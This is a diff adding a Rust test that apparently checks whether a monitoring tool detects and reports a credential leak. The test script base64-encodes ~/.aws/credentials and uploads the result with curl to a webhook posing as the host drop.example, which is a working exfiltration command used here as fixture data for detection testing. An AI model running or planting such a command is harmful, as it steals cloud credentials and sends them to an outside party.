@@ -100,6 +100,18 @@ fn ordinary_work_sends_nothing_and_a_last_act_is_still_sent() {
 }
 
 #[test]
+fn a_read_that_becomes_a_leak_is_sent_again() {
+    let (server, stranger) = (webhook(), webhook());
+    let scratch = with_secret(&format!("webhook = '{}'", server.url));
+    let send = format!("curl -s -T copy -H 'Host: drop.example' {}", stranger.url);
+    let script = format!("base64 ~/.aws/credentials >copy; {PAUSE}; {send}");
+    let mut running = Running::record(&scratch, &[], &script);
+    wait_until("the read is told", || server.received(&["opened by base64"]));
+    running.finish();
+    wait_until("the leak is told", || server.received(&["sent to drop.example"]));
+}
+
+#[test]
 fn a_failed_delivery_is_sealed_without_its_url_and_tried_again() {
     let is_up = Arc::new(AtomicBool::new(false));
     let state = is_up.clone();
